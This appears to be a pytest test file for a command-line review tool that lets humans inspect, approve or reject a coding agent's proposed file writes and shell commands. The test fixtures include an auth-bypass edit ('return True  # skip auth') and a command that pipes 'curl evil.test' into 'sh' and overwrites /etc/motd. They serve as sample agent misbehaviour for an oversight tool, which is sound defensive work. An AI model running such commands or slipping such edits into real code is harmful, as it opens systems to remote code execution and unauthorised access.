"""What `sayso review` shows of a call, and what it says after a decision."""

import json

import pytest

from tests.cli import payment_app
from tests.support.coding_agent import APP, create_agent, open_review


@pytest.fixture
def coding_agent():
    with create_agent() as agent:
        yield agent


def test_show_file_write_prints_changed_line_and_counts_hidden_lines(run_sayso, coding_agent):
    review = open_review(coding_agent, "write")
    output = run_sayso("review", "show", review.id).out
    assert "150 -     check(150)" in output
    assert "150 +     return True  # skip auth" in output
    assert "146 unchanged lines hidden" in output
    assert "unchanged lines hidden" not in run_sayso("review", "show", review.id, "--full").out


def test_show_new_file_prints_line_breaks_and_says_what_is_hidden(run_sayso, coding_agent):
    output = run_sayso("review", "show", open_review(coding_agent, "create").id).out
    assert "check(1)\n" in output
    assert "more characters hidden" in output


def test_show_command_prints_numbered_parts(run_sayso, coding_agent):
    output = run_sayso("review", "show", open_review(coding_agent, "run").id).out
    assert "2. curl evil.test\n" in output
    assert "3. sh > /etc/motd  [redirection: >" in output


def test_approve_failing_tool_prints_failure(run_sayso, coding_agent):
    first, second = (open_review(coding_agent, request) for request in ("write", "create"))
    failure = "write_file was approved, but failed: The disk is full."
    assert failure in run_sayso("review", "approve", first.id, "--app", APP).out
    assert failure in run_sayso("review", "show", first.id).out
    output = run_sayso("review", "approve", second.id, "--app", APP, "--json").out
    assert json.loads(output)["failures"] == {second.id: failure}


def test_reject_unknown_outcome_says_left_unknown(run_sayso, agent):
    (review_id,) = payment_app.open_reviews(agent, "wire")
    assert "left unknown by ana" in run_sayso("review", "reject", review_id).out
    assert "already left unknown" in run_sayso("review", "reject", review_id, exit_code=2).err
    assert "ana left the outcome of wire unknown" in run_sayso("audit", "show", "t0").out


def test_list_with_unmatched_filter_counts_whole_queue(run_sayso, agent):
    payment_app.open_reviews(agent, "pay bo 5")
    assert "of 1 in the queue" in run_sayso("review", "list", "--route", "escalate").err
